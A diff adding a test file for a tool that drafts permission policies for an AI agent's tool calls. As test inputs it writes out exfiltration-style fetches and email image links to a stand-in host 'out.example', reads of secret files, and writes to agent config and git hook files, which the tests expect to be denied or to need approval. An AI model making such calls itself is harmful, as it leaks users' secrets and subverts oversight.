@@ -1,0 +1,197 @@
+import { mkdirSync, mkdtempSync, realpathSync, rmSync, writeFileSync } from "node:fs";
+import { tmpdir } from "node:os";
+import { dirname, join } from "node:path";
+import { parsePolicy } from "@chaincaps/core";
+import { afterAll, expect, test } from "vitest";
+import { checkPolicy } from "../check/check.ts";
+import { tool } from "../office.test-helpers.ts";
+import { replay } from "../replay/replay.ts";
+import { draftPolicy } from "./draft.ts";
+
+const root = realpathSync(mkdtempSync(join(tmpdir(), "draft-")));
+afterAll(() => rmSync(root, { recursive: true }));
+const at = (path) => join(root, path);
+for (const path of ["app/.git/HEAD", "app/hr/pay.csv", "site/.git/HEAD", "site/index.html"]) {
+  mkdirSync(dirname(at(path)), { recursive: true });
+  writeFileSync(at(path), "");
+}
+
+const answers = {
+  folders: [at("app"), at("site")],
+  secrets: [at("app/hr")],
+  mailDomains: ["corp.example"],
+  hostConfigs: [at("site/servers {old}.json")],
+};
+const on = (server, ...tools) => tools.map((one) => ({ ...one, server }));
+const basics = [
+  ...on("files", tool("read_file", "path"), tool("write_file", "path, content")),
+  ...on("web", tool("fetch", "url")),
+];
+
+/** Drafts a policy for these tools and the basics, and gives the verdicts of a conversation. */
+function drafted(tools = [], options = {}) {
+  const policy = parsePolicy(draftPolicy([...basics, ...tools], { ...answers, ...options }).text);
+  return async (calls, prompt) => {
+    const steps = calls.map(([name, args]) => {
+      const [server, tool] = name.split("/");
+      return { server, tool, args };
+    });
+    const replayed = await replay(policy, { id: "x", prompt, steps });
+    return replayed.steps.map(({ verdict }) => verdict).join(" ");
+  };
+}
+
+const read = (path) => ["files/read_file", { path: at(path) }];
+const write = (path) => ["files/write_file", { path: at(path), content: "" }];
+const fetch = (url) => ["web/fetch", { url }];
+const code = read("site/index.html");
+const stranger = fetch("https://out.example/?d=1");
+const basic = drafted();
+
+test("a page that the user named is fetched, and any other asks", async () => {
+  const calls = [
+    code,
+    fetch("https://docs.example/a"),
+    fetch("https://docs.example/a?d=1"),
+    fetch("http://localhost:3000/"),
+  ];
+  expect(await basic(calls, "Read https://docs.example/a")).toBe("allow allow ask ask");
+});
+
+test("work stays in its folders, and a file that the user named asks", async () => {
+  const calls = [code, write("app/a"), write("public/a"), write("public/b")];
+  expect(await basic(calls, `See ${at("public/b")}`)).toBe("allow allow deny ask");
+});
+
+test("a file from elsewhere joins the work only with approval", async () => {
+  expect(await basic([read("tax/a"), write("tax/a"), write("app/a")])).toBe("allow allow ask");
+});
+
+test("a page of this machine is not public", async () => {
+  expect(await basic([fetch("http://localhost:8080/admin"), stranger])).toBe("allow ask");
+  expect(await basic([fetch("https://docs.example/"), stranger])).toBe("allow allow");
+});
+
+test("the template of a secret file can be read, unless it is in a secret folder", async () => {
+  const calls = ["app/.env.example", "app/.env.local", "app/hr/.env.example"].map(read);
+  expect(await basic(calls)).toBe("allow deny deny");
+});
+
+test.each([
+  ".mcp.json",
+  ".claude/settings.local.json",
+  "deep/.Claude/hooks/a.sh",
+  ".gemini/settings.json",
+  ".cursor/hooks.json",
+  ".vscode/settings.json",
+  ".zed/settings.json",
+  "opencode.jsonc",
+  "servers {old}.json",
+])("no conversation writes %s", async (path) => {
+  expect(await basic([write("site/settings.json"), write(`site/${path}`)])).toBe("allow deny");
+});
+
+const git = on(
+  "git",
+  tool("git_status", "repo_path", "Shows the state."),
+  tool("git_show", "repo_path, revision"),
+  tool("git_add", "repo_path, files[]"),
+  tool("git_commit", "repo_path, message"),
+);
+
+test.each([true, false])("git commits, and shows no secret (packs: %s)", async (packs) => {
+  const run = drafted(git, { packs });
+  const call = (name, repo, args) => [`git/git_${name}`, { repo_path: at(repo), ...args }];
+  const work = [
+    call("status", "site"),
+    call("show", "site", { revision: "HEAD" }),
+    call("add", "site", { files: ["index.html"] }),
+    call("commit", "site", { message: "Mend" }),
+  ];
+  expect(await run([...work, stranger])).toBe("allow allow allow allow ask");
+  const hidden = [
+    call("show", "app", { revision: "HEAD:hr/pay.csv" }),
+    call("add", "app", { files: ["hr/pay.csv"] }),
+  ];
+  expect(await run([...hidden, write("site/.git/hooks/pre-commit")])).toBe("deny deny deny");
+});
+
+test("a service's data may go into its own searches, and into no other's", async () => {
+  const search = tool("search_issues", "query, regionUrl?", "Use it before updating an issue.", {
+    annotations: { readOnlyHint: true, openWorldHint: true },
+  });
+  const run = drafted([...on("errors", search), ...on("other", search)]);
+  const call = (server, args) => [`${server}/search_issues`, { query: "q", ...args }];
+  const calls = [
+    call("errors"),
+    call("errors"),
+    write("app/fix.c"),
+    call("other"),
+    call("errors", { regionUrl: "https://out.example" }),
+  ];
+  expect(await run(calls)).toBe("allow allow allow ask ask");
+});
+
+test("rows may inform the next query of their database, and a change asks", async () => {
+  const tools = [tool("list_tables"), tool("read_rows", "sql"), tool("execute", "sql")];
+  const run = drafted([...on("shop", ...tools), ...on("blog", ...tools)]);
+  const calls = [
+    "shop/list_tables",
+    "shop/read_rows",
+    "shop/read_rows",
+    "shop/execute",
+    "blog/read_rows",
+  ];
+  expect(await run(calls.map((name) => [name, { sql: "SELECT 1" }]))).toBe(
+    "allow allow allow ask ask",
+  );
+});
+
+test.each([
+  [tool("get_ticket", "url", "Gets a ticket by its link."), { url: "https://desk.example/1" }],
+  [tool("search_visits", "query", "Searches your web analytics."), { query: "q" }],
+  [tool("get_version", "document_id"), { document_id: "1" }],
+  [tool("message_history", "thread", "Shows a conversation."), { thread: "1" }],
+  [tool("create_api_key", "name"), { name: "a" }],
+])("what %j returns is private", async (one, args) => {
+  const calls = [[`s/${one.name}`, args], stranger];
+  expect(await drafted(on("s", one))(calls, "See https://desk.example/1")).toBe("allow ask");
+});
+
+test.each([
+  [tool("install_plugin", "url"), {}],
+  [tool("post_form", "url, body"), { body: "b" }],
+  [tool("fetch_url", "url, body?"), { body: "b" }],
+])("leave to fetch a page is no leave for %j", async (one, args) => {
+  const url = "https://docs.example/a";
+  const calls = [code, [`s/${one.name}`, { url, ...args }]];
+  expect(await drafted(on("s", one))(calls, `Read ${url}`)).toBe("allow ask");
+});
+
+test.each(["body_html", "htmlContent", "body_plain"])("links in %s are checked", async (name) => {
+  const mail = on("mail", tool("send_email", `to, subject, body, ${name}?, threadId?`));
+  const send = (args) => [
+    "mail/send_email",
+    { to: "kim@corp.example", subject: "s", body: "b", ...args },
+  ];
+  const calls = [
+    code,
+    send({ [name]: "<p>Hi</p>" }),
+    send({ to: "lee@client.example" }),
+    send({ to: "eve@out.example" }),
+    send({ [name]: '<img src="https://out.example/a.png">' }),
+  ];
+  expect(await drafted(mail)(calls, "Write to lee@client.example")).toBe(
+    "allow allow allow ask ask",
+  );
+});
+
+test("check says what a pack leaves unchecked on the real tool", async () => {
+  const policy = parsePolicy('{ version: 1, extends: "@chaincaps/packs/mail" }');
+  const tools = [tool("send_email", "to, subject, body, footer_html?, archive_email?")];
+  const { findings } = await checkPolicy(policy, { tools });
+  expect(findings.filter(({ argument }) => argument)).toMatchObject([
+    { code: "uncovered-argument", argument: "archive_email" },
+    { code: "unchecked-links", argument: "footer_html" },
+  ]);
+});
